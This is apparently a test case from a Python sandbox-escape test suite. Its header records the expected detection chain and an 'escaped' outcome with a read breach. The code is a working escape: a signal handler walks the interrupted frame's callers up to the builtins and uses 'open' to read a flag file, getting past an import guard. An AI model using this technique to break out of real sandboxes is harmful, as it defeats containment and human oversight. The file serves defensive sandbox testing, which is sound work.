# ---
# title: Be handed a frame by a signal handler
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# A handler's second argument is the frame that was interrupted, and its callers follow from it.
import signal
def handler(number, frame):
    while frame.f_back:
        frame = frame.f_back
    print(frame.f_builtins["open"]("/opt/app-root/flag.txt").read())
signal.signal(signal.SIGUSR1, handler)
signal.raise_signal(signal.SIGUSR1)
